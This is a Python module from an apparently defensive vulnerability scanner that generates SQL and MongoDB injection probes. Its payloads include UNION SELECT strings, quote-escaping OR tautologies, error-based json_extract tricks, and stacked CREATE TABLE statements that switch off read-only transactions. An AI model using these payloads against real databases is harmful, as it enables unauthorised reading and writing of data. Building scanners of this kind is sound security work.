"""Values that make a database compute a word which they do not hold, leave the quotes of a query, or write."""

import json
import re

from vetmark._probes.arguments.meaning import A_QUERY
from vetmark._probes.payloads.payload import Aim, Payload
from vetmark._probes.statements import QUERIES
from vetmark._surface.purpose import Statement
from vetmark.model._reproduction import ExpectedEffect

_WORD = "'vm'||(7919*6007)"
_COMPUTED = (ExpectedEffect("result", f"vm{7919 * 6007}"),)
# SQLite quotes a bad JSON path in its error, so the word shows even where no row would.
_FAILS_WITH_WORD = f"json_extract('{{}}',{_WORD})"
_MOST_COLUMNS = 8
_DATABASE_ERROR = re.compile(r"(?i)sql|syntax error|no such (?:table|column)|unrecognized token")
_NUMBER, _PRODUCT = "7919*6007", ExpectedEffect("result", str(7919 * 6007))
_WRITES = (
    "SELECT 1; {create}",
    "SELECT 1; COMMIT; {create}",
    "COMMIT; {create}",
    "SELECT 1; COMMIT; SET default_transaction_read_only = off; COMMIT; {create}",
    "SELECT {number} AS n INTO {table}",
    "/**/ {create}",
    "-- SELECT\n{create}",
    "SELECT '--'; {create}",
    "SELECT '/*'; {create}; SELECT '*/'",
    "SELECT 1;CREATE/**/TABLE/**/{table} AS SELECT {number} AS n",
    "REPLACE INTO sample SELECT {number}, 'x'",
    "EXPLAIN ANALYZE {create}",
    "WITH t AS (SELECT 1) INSERT INTO sample SELECT {number}, 'x'",
    "WITH t AS (INSERT INTO sample SELECT {number}, 'x' RETURNING 1) SELECT 1",
    "SELECT 1; DO $$ BEGIN EXECUTE 'CRE' || 'ATE TABLE {table} AS SELECT {number} AS n'; END $$",
    "{create}",
)


def query_payloads(aim: Aim) -> list[Payload]:
    point = aim.point
    suspected = "query-injection" in aim.suspected
    payloads = []
    if aim.traced("pipeline"):
        return _writing_stages(aim)
    is_whole = point.slot.valid == A_QUERY or point.is_a_whole_statement
    if (is_whole or not point.reach.syntaxes) and any(path.passes_a_limit for path in aim.traced("query")):
        return _writing_statements(aim)
    if is_whole:
        promises = Statement(point.form.tool, point.slot.field).promises("query")
        return _writing_statements(aim) if promises else []
    if suspected or (aim.could_be_anything and point.slot.meaning == "other"):
        values = [f"x' AND {_FAILS_WITH_WORD} --", f"x'||{_FAILS_WITH_WORD}||'", _FAILS_WITH_WORD]
        if suspected or aim.uses_database or _DATABASE_ERROR.search(point.marked.text[:2000]):
            values += [f"(SELECT {_WORD})", *(f"x{quote} AND {_FAILS_WITH_WORD} --" for quote in ('"', "')"))]
            for count in range(1, _MOST_COLUMNS + 1):
                values += [f"0{quote} UNION SELECT {','.join([_WORD] * count)} --" for quote in ("'", "")]
        payloads += [Payload("query-injection", "spliced", value, _COMPUTED) for value in values]
    # Where SQLite computes the word, that proof does not rest on a hook, so it goes first.
    is_sqlite = bool(point.reach.sinks) and not (point.reach.stood_in or point.reach.request)
    if suspected or any(each in QUERIES for each in point.reach.syntaxes):
        return [*payloads, *_out_of_quotes(aim)] if is_sqlite else [*_out_of_quotes(aim), *payloads]
    return payloads


def _out_of_quotes(aim: Aim) -> list[Payload]:
    """The word follows a space and an `OR`, which no filter that leaves a harmless name would keep."""
    marker, valid = aim.point.marker, aim.point.slot.valid
    values = [f"x{quote} OR {marker}={quote}" for quote in "'\"`"]
    values += [f"{valid} OR {marker}=1", f"x] OR {marker}=[", f"x\\' OR {marker}=1 -- ", f'x\\" OR {marker}=1 -- ']
    return [
        Payload("query-injection", "spliced", each, (ExpectedEffect("statement", f" OR {marker}"),)) for each in values
    ]


def _writing_statements(aim: Aim) -> list[Payload]:
    """Each makes a table or a row with a computed number, which a second, reading call then shows."""
    table = aim.point.marker
    create = f"CREATE TABLE {table} AS SELECT {_NUMBER} AS n"
    payloads = []
    for template in _WRITES:
        value = template.format(create=create, table=table, number=_NUMBER)
        reading = "SELECT max(id) FROM sample" if "sample" in template else f"SELECT n FROM {table}"
        payloads.append(Payload("query-injection", "read-only", value, (_PRODUCT,), then=reading))
    if aim.point.reach.stood_in and any(each.is_sure for each in aim.suspicions):
        # With no database to ask, the source says that nothing later refuses it.
        arrives = (ExpectedEffect("statement", f"TABLE {table}"),)
        payloads = [each._replace(effects=arrives, then="") for each in payloads if create in str(each.value)]
    # One that lacks the start which the code wants would become no statement at all.
    return [each for each in payloads if aim.point.slot.dressed(each.value) == each.value]


def _writing_stages(aim: Aim) -> list[Payload]:
    marker, as_text = aim.point.marker, isinstance(aim.point.slot.valid, str)
    values = {name: json.dumps([{name: marker}]) if as_text else {name: marker} for name in ("$out", "$merge")}
    return [
        Payload("query-injection", "read-only", values[name], (ExpectedEffect("statement", name),)) for name in values
    ]
